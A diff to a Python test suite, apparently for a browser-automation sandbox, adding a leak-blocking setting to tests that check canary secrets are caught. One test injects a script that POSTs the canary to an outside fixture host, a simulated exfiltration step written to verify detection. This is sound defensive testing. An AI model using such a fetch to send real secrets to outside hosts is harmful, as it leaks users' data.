@@ -74,7 +74,7 @@ def test_only_web_addresses_can_be_visited(kit, url):
 
 def test_assets_load_and_a_stopped_request_still_reports_its_canary(kit, shop, mail, outside):
     canary = secrets.token_hex(16)
-    kit.allow(shop, assets=[mail.origin], canaries=[{"name": "decoy", "value": canary}])
+    kit.allow(shop, assets=[mail.origin], on_leak="block", canaries=[{"name": "decoy", "value": canary}])
     kit.show(shop, f"<img src={mail.url('/logo')}><img src={outside.url('/advert')}>")
     kit.script(f"fetch('{outside.url('/')}', {{method: 'POST', body: '{canary}'}}).catch(() => 0)")
     assert [event["findings"][0]["name"] for event in kit.events(reason="canary")] == ["decoy"]
@@ -228,7 +228,7 @@ def test_a_bad_target_is_told_what_is_wrong(kit, shop, target, problem):
 
 def test_an_upload_asks_once_and_a_canary_in_a_file_never_reaches_the_page(kit, shop, tmp_path):
     canary, file = secrets.token_hex(16), tmp_path / "list.txt"
-    kit.allow(shop, approvals=True, canaries=[{"name": "decoy", "value": canary}])
+    kit.allow(shop, approvals=True, on_leak="block", canaries=[{"name": "decoy", "value": canary}])
     asked = on_call(kit.task)
     kit.show(
         shop, "<form method=post enctype=multipart/form-data><input type=file name=f><button>Go</button>"
